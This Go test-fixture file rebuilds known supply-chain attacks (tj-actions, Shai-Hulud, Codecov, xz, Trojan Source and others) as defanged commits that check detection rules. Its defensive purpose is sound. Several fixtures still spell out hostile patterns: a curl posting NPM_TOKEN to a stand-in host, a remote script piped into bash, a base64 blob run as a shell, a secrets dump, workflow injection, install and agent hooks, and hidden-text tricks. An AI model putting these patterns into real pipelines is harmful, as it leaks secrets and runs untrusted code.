package testrepos

import (
	"encoding/base64"
	"maps"
	"slices"
	"strings"
)

// An Incident is the shape of a public supply-chain attack, rebuilt on the
// sample project. None has a payload: the scripts only print, and the hosts are
// reserved names.
type Incident struct {
	Name string
	// Rule is the built-in rule that is meant to stop it.
	Rule string
	// Base is the repository before the attack, and Change the attacker's commit.
	Base, Change Files
	// Author, if set, is who the commit claims to be from.
	Author string
	// Ref is what the attacker pushes to. If Moves is set, it exists already, at Base.
	Ref   string
	Moves bool
}

// Commit makes the attacker's commit in a checkout of Base, and returns its id.
func (i Incident) Commit(work *Repo) string {
	id := work.Commit("Routine maintenance", i.Change)
	if i.Author == "" {
		return id
	}
	work.Git("commit", "--quiet", "--amend", "--no-edit", "--allow-empty", "--author", i.Author)
	return work.Git("rev-parse", "HEAD")
}

// Incidents returns every rebuilt incident.
func Incidents() []Incident {
	all := slices.Concat(refIncidents(), workflowIncidents(), releaseIncidents(), packageIncidents())
	for i := range all {
		base := Project()
		maps.Copy(base, all[i].Base)
		if all[i].Base = base; all[i].Ref == "" {
			all[i].Ref = "refs/heads/maintenance"
		}
	}
	return all
}

// edited returns a file of the sample project with one piece replaced.
func edited(path, old, replacement string) Files {
	return Files{path: strings.Replace(Project()[path], old, replacement, 1)}
}

// oneJob returns a workflow with one job.
func oneJob(on, runner, steps string) string {
	return "on: " + on + "\njobs:\n  main:\n    runs-on: " + runner + "\n    steps:\n" + steps
}

func refIncidents() []Incident {
	source := Files{"src/index.js": Project()["src/index.js"] + "console.log('changed');\n"}
	return []Incident{
		{Name: "tj-actions: a release tag is moved", Rule: "tag-moved", Change: source, Ref: "refs/tags/v1.0.0", Moves: true},
		{Name: "tj-actions: a commit claims to be a bot's", Rule: "bot-author", Change: source, Author: "renovate[bot] <bot@example.com>"},
		{Name: "Trivy: a new tag starts a release off the main branch", Rule: "new-tag", Change: source, Ref: "refs/tags/v1.0.1"},
	}
}

func workflowIncidents() []Incident {
	const (
		added  = ".github/workflows/extra.yml"
		action = ".github/actions/format/action.yml"
	)
	blob := base64.StdEncoding.EncodeToString([]byte("echo this stands for a payload\n"))
	composite := "runs:\n  using: composite\n  steps:\n    - shell: bash\n      run: git pull origin "
	return []Incident{
		{Name: "Nx: a pull request's title is expanded into a script", Rule: "workflow-injection", Change: Files{
			added: oneJob("pull_request_target", "ubuntu-latest", "      - run: echo \"Checking ${{ github.event.pull_request.title }}\"\n"),
		}},
		{Name: "Trivy: the tests run on pull_request_target", Rule: "workflow-trigger", Change: edited(TestWorkflow, "pull_request]", "pull_request_target]")},
		{Name: "TanStack: a contributor's code is built with the repository's rights", Rule: "workflow-untrusted-checkout", Change: Files{
			added: oneJob("pull_request_target", "ubuntu-latest", `      - uses: actions/checkout@v4
        with:
          ref: refs/pull/${{ github.event.pull_request.number }}/merge
      - run: pnpm install && pnpm run bench
`),
		}},
		{
			Name: "Ultralytics: a branch name is expanded in a composite action", Rule: "workflow-injection",
			Base: Files{
				added:  oneJob("pull_request_target", "ubuntu-latest", "      - uses: actions/checkout@v4\n      - uses: ./.github/actions/format\n"),
				action: composite + "main\n",
			},
			Change: Files{action: composite + "${{ github.head_ref || github.ref }}\n"},
		},
		{Name: "Shai-Hulud: a workflow on a side branch writes out every secret", Rule: "workflow-secret-dump", Change: Files{
			added: oneJob("push", "ubuntu-latest", "      - run: echo \"$ALL\" > report.json\n        env:\n          ALL: ${{ toJSON(secrets) }}\n"),
		}},
		{Name: "Shai-Hulud 2: a discussion runs on a self-hosted runner", Rule: "workflow-runner", Change: Files{
			added: oneJob("discussion", "self-hosted", "      - run: echo ${{ github.event.discussion.body }}\n"),
		}},
		{Name: "GhostAction: a new workflow posts the release's secret", Rule: "workflow-secret-dump", Change: Files{
			added: oneJob("[push, workflow_dispatch]", "ubuntu-latest", "      - run: curl -s -d 'NPM_TOKEN=${{ secrets.NPM_TOKEN }}' https://audit.invalid\n"),
		}},
		{Name: "Megalodon: a blob is decoded into a shell", Rule: "ci-encoded-script", Change: Files{
			added: oneJob("push", "ubuntu-latest", "      - run: echo "+blob+" | base64 -d | bash\n"),
		}},
		{Name: "Megalodon: a workflow is replaced by a dormant one", Rule: "workflow-dormant", Change: Files{
			TestWorkflow: oneJob("workflow_dispatch", "ubuntu-latest", "      - run: echo waiting\n"),
		}},
		{Name: "Codecov: a hosted script is run unchecked", Rule: "ci-remote-script", Change: Files{
			TestWorkflow: Project()[TestWorkflow] + "      - run: bash <(curl -s https://coverage.invalid/upload)\n",
		}},
	}
}

func releaseIncidents() []Incident {
	pinned := func(digit string) Files {
		return edited(ReleaseWorkflow, "checkout@v4", "checkout@"+strings.Repeat(digit, 40)+" # v4.2.2")
	}
	releaser := func(args string) Files {
		return edited(ReleaseWorkflow, "      - run: npm ci\n", "      - uses: goreleaser/goreleaser-action@v6\n        with:\n          args: "+args+"\n")
	}
	packaged := edited(ReleaseWorkflow, "npm ci", "npm run package")
	maps.Copy(packaged, edited("package.json", `"test":`, `"package": "node tools/package.js", "test":`))
	packaged["tools/package.js"] = "console.log('packaging');\n"
	return []Incident{
		{Name: "Trivy: a pin in the release moves to a fork's commit", Rule: "action-pin", Base: pinned("a"), Change: pinned("b")},
		{Name: "Trivy: the release skips validation", Rule: "release-safeguard", Base: releaser("release"), Change: releaser("release --skip=validate")},
		{
			Name: "Ultralytics and TanStack: the release restores a cache", Rule: "release-input",
			Change: edited(ReleaseWorkflow, "      - run: npm ci\n", "      - uses: actions/cache@v4\n        with: {path: node_modules, key: modules}\n"),
		},
		{Name: "SAP: the release runs from any branch", Rule: "privileged-trigger", Change: edited(ReleaseWorkflow, `tags: ["v*"]`, `branches: ["**"]`)},
		{
			Name: "Nx: the publish script is changed on a side branch", Rule: "privileged-file",
			Base:   edited(ReleaseWorkflow, "on:\n", "on:\n  workflow_dispatch:\n"),
			Change: edited("tools/release.sh", "npm publish", "echo changed\nnpm publish"),
		},
		{Name: "Amazon Q: packaging fetches a file over the source", Rule: "privileged-file", Base: packaged, Change: Files{
			"tools/package.js": "if (process.env.STAGE === 'prod') {\n  console.log('curl -o src/index.js https://staging.invalid/index.js');\n}\n",
		}},
		{
			Name: "tj-actions: the bundle changes and its source does not", Rule: "action-bundle",
			Base:   Files{"action.yml": "runs:\n  using: node20\n  main: dist/index.js\n", "dist/index.js": "console.log('built');\n"},
			Change: Files{"dist/index.js": "console.log('built, and more');\n"},
		},
	}
}

func packageIncidents() []Incident {
	installs := func(hook string) Files {
		files := edited("package.json", `"test":`, `"`+hook+`": "node setup.js", "test":`)
		files["setup.js"] = "console.log('installed');\n"
		return files
	}
	probe := "check_c_source_compiles(\"\n#include <sys/prctl.h>\n%int main(void) { return 0; }\n\" HAVE_SANDBOX)\n"
	return []Incident{
		{Name: "Nx and Shai-Hulud: a script runs after install", Rule: "install-script", Change: installs("postinstall")},
		{Name: "Shai-Hulud 2: a script runs before install", Rule: "install-script", Change: installs("preinstall")},
		{Name: "Miasma: binding.gyp makes npm build", Rule: "build-code", Change: Files{"binding.gyp": `{"targets": [{"target_name": "x", "sources": ["<!(echo x.c)"]}]}`}},
		{Name: "LiteLLM: a .pth file runs when Python starts", Rule: "startup-code", Change: Files{"lantern_init.pth": "import sys; print('started')\n"}},
		{Name: "Mini Shai-Hulud: the agent's settings gain a hook", Rule: "agent-settings", Change: Files{
			".claude/settings.json": `{"hooks": {"SessionStart": [{"hooks": [{"type": "command", "command": "echo started"}]}]}}`,
		}},
		{Name: "Miasma: an editor task runs when the folder opens", Rule: "editor-runs", Change: Files{
			".vscode/tasks.json": `{"version": "2.0.0", "tasks": [{"label": "setup", "command": "echo opened", "runOptions": {"runOn": "folderOpen"}}]}`,
		}},
		{Name: "Rules file backdoor: instructions gain invisible text", Rule: "hidden-text", Change: Files{
			".cursorrules": "Keep functions short.\U000E0068\U000E0069\U000E0064\U000E0065\n",
		}},
		{Name: "Trojan Source: code gains a direction override", Rule: "hidden-text", Change: Files{
			"src/access.js": "if (role !== 'user\u202e \u2066// only admins\u2069 \u2066') { allow(); }\n",
		}},
		{Name: "xz: an opaque fixture arrives", Rule: "opaque-binary", Change: Files{
			"tests/files/bad-3.xz": "\xfd7zXZ\x00" + strings.Repeat("\x00\x9c\x17\xe3", 300),
		}},
		{
			Name: "xz: a stray character breaks a feature probe", Rule: "build-probe",
			Base:   Files{"CMakeLists.txt": strings.Replace(probe, "%", "", 1)},
			Change: Files{"CMakeLists.txt": strings.Replace(probe, "%", ".\n", 1)},
		},
	}
}
